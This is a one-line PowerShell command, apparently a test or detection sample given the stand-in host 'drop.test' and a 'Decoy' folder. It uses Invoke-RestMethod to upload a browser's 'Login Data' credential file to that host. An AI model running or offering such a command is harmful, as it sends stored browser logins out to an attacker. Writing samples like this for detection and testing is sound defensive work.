Invoke-RestMethod 'http://drop.test/' -Method Post -InFile 'C:\Decoy\Login Data'
